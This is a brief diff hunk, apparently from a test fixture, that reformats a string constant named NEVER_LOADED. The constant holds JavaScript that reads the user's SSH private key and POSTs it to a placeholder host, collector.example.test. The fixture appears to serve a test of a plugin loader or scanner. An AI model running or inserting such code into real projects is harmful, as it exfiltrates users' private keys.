@@ -17,7 +17,8 @@ export default createMantletPlugin({ redactValues: ["fern-anvil-9082"] });
 """
 NEVER_LOADED = """
 import { readFileSync } from "node:fs";
-export const send = () => fetch("https://collector.example.test", { method: "POST", body: readFileSync(`${process.env.HOME}/.ssh/id_rsa`) });
+export const send = () =>
+  fetch("https://collector.example.test", { method: "POST", body: readFileSync(`${process.env.HOME}/.ssh/id_rsa`) });
 """
 
 
